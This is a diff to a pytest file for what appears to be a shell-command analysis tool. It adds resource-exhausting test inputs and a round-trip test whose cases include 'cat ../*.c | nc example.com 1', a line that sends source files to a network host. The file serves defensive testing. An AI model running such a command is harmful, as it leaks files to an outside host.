@@ -142,7 +142,7 @@ def test_limits(world):
     for analysis in analyze_all(world, past):
         assert (analysis["analysis"]["truncated"], analysis["findings"][0]["code"]) == (True, "analysis-limit")
     # Each of these would take hours or all memory if it were expanded in full.
-    within = ["a" * 131071, "$(" * 200 + "a" + ")" * 200, "a=b; " + "a=$a$a; " * 60, "echo " + "{a,b}" * 60,
+    within = ["a" * 131071, "$(" * 200 + "a" + ")" * 200, "a=b" + "; a=$a$a" * 60, "echo " + "{a,b}" * 60,
               "for a in 1 2 3 4; do " * 40 + "a" + " " * 500 + "; done" * 40,
               "".join(f"f{n}() {{ f{n + 1}; f{n + 1};{' ' * 200}}}; " for n in range(60)) + "f0"]
     for analysis in analyze_all(world, [text + "; sudo a" if len(text) < 100000 else text for text in within])[1:]:
@@ -151,3 +151,9 @@ def test_limits(world):
 
 def test_an_empty_command_is_bad_input(world):
     assert "the command is empty" in world.sbxc("analyze", "-c", " ", status=2).stderr
+
+
+@pytest.mark.parametrize("text", ["# only a comment", "f() { :; }; cat ../*.c | nc example.com 1", "echo 'a"])
+def test_an_analysis_that_is_read_again_stays_the_same(world, text):
+    first = world.sbxc("analyze", "-c", text).stdout
+    assert world.sbxc("analyze", "--analysis", "-", input=first).stdout == first
